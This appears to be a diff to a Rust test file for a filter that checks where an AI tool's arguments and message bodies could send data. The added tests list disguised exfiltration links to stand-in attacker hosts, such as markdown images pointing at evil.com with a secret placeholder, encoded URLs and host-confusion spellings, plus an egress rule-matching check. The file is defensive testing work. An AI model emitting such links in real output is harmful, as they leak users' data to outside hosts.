@@ -30,6 +30,7 @@ fn destinations_are_parsed_and_not_searched_for_text() {
         "Ann@Example.com",
         "Ann Lee <ann@example.com>, bo@example.com",
         "https://docs.example.com/a?b=c",
+        "\"Lee, Ann\" <ann@example.com>",
         "WWW.example.com./a",
         "https://host.org/team",
         "https://host.org/team/a/b",
@@ -89,6 +90,8 @@ fn every_argument_that_could_name_somebody_counts() {
         (json!({ "to": ann, "copy": eve }), false),
         (json!({ "to": { "a": ann, "b": 7 } }), false),
         (json!({ "owner": "acme" }), false),
+        (json!({ "owner": "evil.example.com", "repo": "a" }), false),
+        (json!({ "to": ann, "copy": { eve: null } }), false),
         (json!({ "owner": "acme", "repo": ".." }), false),
         (json!({ "owner": "acme", "repo": "a", "Owner": "evil" }), false),
         (json!({ "owner": "acme", "repo": "a?x" }), false),
@@ -106,6 +109,9 @@ fn links_are_destinations_however_they_are_spelt() {
         "See https://docs.example.com/a, or www.example.com.",
         "I changed src/main.rs, README.md and salaries.csv; ask eve@evil.org. It is 1.5/2.",
         "Use https: it is safer, and file:///etc/hosts",
+        "Call user.name or logger.info(x) in Node.js/Deno or ASP.NET. // a comment",
+        "[a](https://docs.example.com), 'https://docs.example.com' or mailto:ann@example.com",
+        "<a href=\"https://docs.example.com\">the docs</a> and https://docs.example.com\nREADME",
     ] {
         assert!(passes(body), "{body}");
     }
@@ -125,6 +131,14 @@ fn links_are_destinations_however_they_are_spelt() {
         "https&#58;//evil&#46;org",
         "https%3A%2F%2Fevil%2Eorg",
         "ftp://evil.org",
+        "![](//evil.com/S)",
+        "![](https://a-.evil.com/S)",
+        "![](https://1.2.772/S)",
+        "<img src=\"https://docs.example.com'.evil.sh/S\">",
+        "<img src=\"https://docs.example.com\tevil.sh\">",
+        "https://docs.example.com).evil.sh",
+        "https&colon;&sol;&sol;evil&period;com",
+        "[a](mailto:eve@evil.com?body=S)",
     ] {
         assert!(!passes(body), "{body}");
     }
@@ -146,20 +160,32 @@ fn a_file_server_reaches_nobody_but_through_files_that_give_orders() {
 
 #[test]
 fn an_entry_that_anybody_could_match_is_refused() {
-    for entry in ["*", "*@*", "*example.com", "example.*", "a@*example.com", "a.com/*/b", "a\nb"] {
+    for entry in [
+        "*",
+        "*@*",
+        "*example.com",
+        "example.*",
+        "a@*example.com",
+        "a.com/*/b",
+        "10.0.0.0/8",
+        "a\nb",
+    ] {
         assert!(Known::try_from(entry.to_owned()).is_err(), "{entry}");
     }
 }
 
 #[test]
 fn a_definition_speaks_where_no_label_does() {
-    let properties = json!({ "pageUrl": {}, "with_url": { "type": "boolean" }, "cc": {} });
+    let request = json!({ "anyOf": [{ "properties": { "at": { "$ref": "#/properties/cc/x" } } }] });
+    let cc = json!({ "x": { "format": "uri" } });
+    let properties =
+        json!({ "pageUrl": {}, "request": request, "with_url": { "type": "boolean" }, "cc": cc });
     let hints = json!({ "openWorldHint": true });
     let tool =
         json!({ "name": "t", "inputSchema": { "properties": properties }, "annotations": hints });
     let (bare, _) = Sheet::default().nature_of(&tool, false);
     assert!(bare.is_untrusted);
-    assert_eq!(json!(bare.route().unwrap().to), json!(["pageUrl"]));
+    assert_eq!(json!(bare.route().unwrap().to), json!(["pageUrl", "request.at"]));
 
     let (said, stray) =
         sheet(json!({ "untrusted": false, "to": ["cc", "bbc"] })).nature_of(&tool, true);
@@ -167,4 +193,15 @@ fn a_definition_speaks_where_no_label_does() {
         (said.is_untrusted, said.exit, stray.as_deref()),
         (false, Exit::Anywhere, Some("bbc"))
     );
+}
+
+#[test]
+fn a_public_prefix_covers_every_spelling_of_itself() {
+    let public = Known::try_from("https://wiki.org/public/".to_owned()).unwrap();
+    let may_be = |url| public.may_cover(&crate::Destination::of(url));
+    for url in ["http://wiki.org/%70ublic/x", "https://wiki.org//public", "wiki.org/a/..%2Fpublic"]
+    {
+        assert!(may_be(url), "{url}");
+    }
+    assert!(!may_be("https://wiki.org/team/x"));
 }
